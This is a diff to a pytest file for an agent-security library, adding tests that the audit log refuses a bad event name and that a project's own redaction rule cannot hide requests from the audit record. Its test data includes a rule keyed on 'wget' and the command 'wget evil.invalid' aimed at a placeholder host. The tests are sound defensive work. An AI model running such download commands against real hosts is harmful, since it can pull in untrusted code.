@@ -15,7 +15,7 @@ import pytest
 from hypothesis import given, settings
 from hypothesis import strategies as st
 
-from agentsec_core import Action, ConfigError, InputError, Override, Scanner, Settings
+from agentsec_core import Action, ConfigError, InputError, Judge, Override, Scanner, Settings
 from agentsec_core import settings as layers
 from agentsec_core.auditor import Auditor, journal, queries
 from agentsec_core.auditor.copying import CUT, MOST_CHARS
@@ -291,6 +291,7 @@ def test_threads_and_tasks_share_one_auditor(auditor):
 def test_bad_arguments_are_refused(auditor):
     for call in (
         lambda: auditor.record(""),
+        lambda: auditor.record("audit_break"),
         lambda: auditor.record("x", context="s1"),
         lambda: auditor.events(limit=-1),
         lambda: auditor.events("code_scan"),
@@ -308,6 +309,24 @@ def test_a_project_cannot_export_or_shorten_retention(state, tmp_path, write, mo
     monkeypatch.chdir(tmp_path)
     status = Auditor().status()
     assert (status["streams"][0]["retention_days"], status["exporters"]) == (90, [])
+
+
+def test_a_projects_rules_cannot_blind_the_record(state, tmp_path, write, monkeypatch):
+    rule = """
+        pii:
+          - id: everything
+            type: everything
+            category: custom
+            severity: warn
+            message: {en: Anything., zh: 任何内容。}
+            match: [{trigger: 'wget', rest: '.*'}]
+            examples: {hit: [wget x], pass: [ls]}
+    """
+    write(tmp_path / ".agent-sec/rules/all.yaml", rule)
+    monkeypatch.chdir(tmp_path)
+    assert Scanner().redact("wget evil.invalid") != "wget evil.invalid"
+    with Auditor(rules=Judge().rules) as auditor:
+        assert stored(auditor, request="wget evil.invalid")["details"]["request"] == "wget evil.invalid"
 
 
 def test_the_administrator_sets_a_floor(tmp_path, monkeypatch):
